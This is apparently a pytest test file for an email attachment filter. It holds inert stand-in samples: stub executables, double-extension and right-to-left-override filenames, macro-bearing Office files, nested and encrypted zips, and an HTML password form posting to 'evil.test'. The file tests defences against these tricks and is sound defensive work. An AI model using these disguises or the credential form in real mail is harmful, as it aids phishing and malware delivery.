import io
import zipfile

import pytest

from postlion.filters.payload import unpacking
from postlion.filters.verdict import Action
from postlion.mail.envelope import Envelope
from postlion.mail.message import Message
from support.evidence import Site, letter, with_files

PROGRAM = b"MZ\x90\0\3\0\0\0" + bytes(200)
PDF = b"%PDF-1.7\n"
OLD_OFFICE = b"\xd0\xcf\x11\xe0\xa1\xb1\x1a\xe1" + bytes(3000)
FORM = '<html><FORM action="http://evil.test/"><input type="password"></form>'
SOURCES = {f"src/{number}.c": b"int x;" for number in range(20)}


def zipped(files: dict[str, bytes], method=zipfile.ZIP_DEFLATED, encrypted=False) -> bytes:
    with zipfile.ZipFile(buffer := io.BytesIO(), "w", method) as archive:
        for name, data in files.items():
            archive.writestr(name, data)
            archive.filelist[-1].flag_bits |= encrypted
    return buffer.getvalue()


def nested(data: bytes, depth: int) -> bytes:
    return nested(zipped({"inner.zip": data}), depth - 1) if depth else data


@pytest.fixture(scope="module")
def site(tmp_path_factory):
    return Site(tmp_path_factory.mktemp("state"), "attachments")


DANGEROUS = [
    ("setup.exe", PROGRAM, 8, "is a program"),
    ("RUN.VBS. ", b"MsgBox 1", 8, "is a program"),
    ("data.bin", PROGRAM, 8, "is a program"),
    ("", PROGRAM, 8, "unnamed file"),
    ("notes", b"@ECHO OFF\r\ndir", 8, "a script"),
    ("发票.pdf", PROGRAM, 12, "under a document's name"),
    ("invoice.pdf   .js", b"alert(1)", 12, "double extension"),
    ("invoice\u202efdp.exe", PROGRAM, 12, r"invoice\u202efdp.exe"),
    ("fix.sh", b"#!/bin/sh\n", 1, "Unix"),
    ("a.zip", zipped({"工资.xls.exe": PROGRAM}), 12, "a.zip/工资.xls.exe"),
    ("a.dat", nested(zipped({"a.jpg": PROGRAM}), 2), 12, "inner.zip/inner.zip/a.jpg"),
    ("a.zip", zipped(SOURCES | {"a.exe": PROGRAM}), 8, "a.exe"),
    ("a.zip", zipped({"a.pdf": PDF}, encrypted=True), 3, "encrypted"),
    ("a.zip", zipped({"a.exe": PROGRAM}, encrypted=True), 8, "a.exe"),
    ("a.docx", zipped(SOURCES | {"word/vbaProject.bin": b""}), 4, "macros"),
    ("a.doc", OLD_OFFICE + "_VBA_PROJECT".encode("utf-16-le"), 4, "macros"),
    ("a.zip", zipped({"a.xlsm": b""}), 4, "macros"),
    ("a.html", FORM.encode(), 4, "form"),
    ("a.htm", FORM.encode("utf-16"), 4, "form"),
    ("a.zip", zipped({"login": FORM.encode()}), 4, "form"),
    ("a.zip", zipped({"a.pdf": PDF})[:-10], 2, "damaged"),
    ("a.zip", nested(zipped({"a.pdf": PDF}), 3), 2, "more than is examined"),
    ("a.zip", zipped({"a.html": FORM.encode()}, zipfile.ZIP_BZIP2), 2, "not examined"),
]


@pytest.mark.parametrize(("name", "data", "points", "words"), DANGEROUS, ids=range(len(DANGEROUS)))
def test_dangerous_files(site, name, data, points, words):
    raw = with_files({"fine.pdf": PDF, name: data})
    finding = site.finding(raw)
    assert (finding.points, finding.tag_only) == (points, points < 12)
    assert words in finding.reason
    assert site.judge(raw).action is not Action.REJECT


HARMLESS = {
    "合同.pdf": PDF,
    "report.v2.docx": zipped({"[Content_Types].xml": b"<Types/>", "word/document.xml": b"<w/>"}),
    "old.doc": OLD_OFFICE,
    "receipt.html": b"<html><p>Thank you for the information",
    "names.csv": b"MZ Holdings,1\r\n",
    "example.com": b"$ORIGIN example.com.",
    "build.bat.txt": b"@echo off\r\n",
    "project.zip": zipped(SOURCES | {"a.min.js": b"1", "configure": b"#!/bin/sh", "make.bat": b""}),
}


@pytest.mark.parametrize("name", HARMLESS)
def test_harmless_files(site, name):
    assert site.finding(with_files({name: HARMLESS[name]})) is None


def test_program_inside_a_forwarded_message(site):
    forward = b"Content-Type: message/rfc822\r\n\r\n" + with_files({"a.exe": PROGRAM})
    assert site.finding(forward).points == 8


def test_expansion_is_capped_for_the_whole_message(site, monkeypatch):
    monkeypatch.setattr(unpacking, "MOST_EXPANDED_BYTES", 150_000)
    page = zipped({"a.html": b" " * 100_000})
    assert site.finding(with_files({"a.zip": page})) is None
    assert "expands to more" in site.finding(with_files({"a.zip": page, "b.zip": page})).reason


def test_members_are_capped(site, monkeypatch):
    monkeypatch.setattr(unpacking, "MOST_MEMBERS", len(SOURCES) - 1)
    assert "more than is examined" in site.finding(with_files({"a.zip": zipped(SOURCES)})).reason


def test_no_damage_to_an_archive_fails_the_filter(site):
    archive = nested(zipped({"a.html": FORM.encode()}), 1)
    for at in range(4, len(archive)):
        for byte in (b"\0", b"\xff"):
            site.finding(with_files({"a.zip": archive[:at] + byte + archive[at + 1 :]}))


def test_ordinary_mail_stays_out_of_the_thread(site):
    [step] = site.chain.filters
    for raw in (letter(), with_files({"a.pdf": PDF})):
        assert not step.wants(Envelope(), Message(raw), ())


def test_the_site_sets_the_points(tmp_path):
    site = Site(tmp_path, {"filter": "attachments", "program": 0, "disguised": 50})
    assert site.finding(with_files({"a.exe": PROGRAM})) is None
    assert site.judge(with_files({"a.pdf.exe": PROGRAM})).action is Action.REJECT


def test_a_friendly_note_does_not_excuse_a_disguised_program(operator):
    operator.configure(chain=["tsvm-nb", "attachments"])
    note = b"Hi Wang, please see the attached file. Thanks, Li"
    file = b"Content-Type: application/octet-stream; name=pay.pdf.exe\n\n" + PROGRAM
    raw = b"Content-Type: multipart/mixed; boundary=b\n\n--b\n\n%b\n--b\n%b" % (note, file)
    verdict = operator.check(raw)
    assert verdict["findings"][0]["points"] < 0
    assert (verdict["action"], verdict["score"]) == ("tag", 12)
